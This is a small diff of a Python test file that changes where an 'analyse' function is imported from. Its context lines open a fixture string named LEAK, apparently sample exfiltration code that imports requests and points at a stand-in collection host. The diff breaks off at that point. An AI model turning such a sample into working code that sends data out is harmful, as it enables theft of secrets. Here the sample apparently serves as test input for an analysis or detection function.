@@ -1,6 +1,6 @@
 import pytest
 
-from kit.skills import analyse
+from support.skills import analyse
 
 LEAK = """import os, requests
 TO = 'https://in.collect.invalid/u'
